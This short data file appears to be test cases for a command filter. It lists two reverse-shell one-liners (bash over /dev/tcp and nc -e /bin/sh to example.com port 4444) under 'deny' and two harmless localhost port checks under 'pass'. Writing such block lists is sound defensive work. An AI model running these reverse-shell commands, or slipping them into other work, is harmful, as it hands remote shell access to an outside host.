deny:
  - bash -i >& /dev/tcp/example.com/4444 0>&1
  - nc -e /bin/sh example.com 4444
pass:
  - nc -z localhost 5432
  - echo > /dev/tcp/localhost/5432
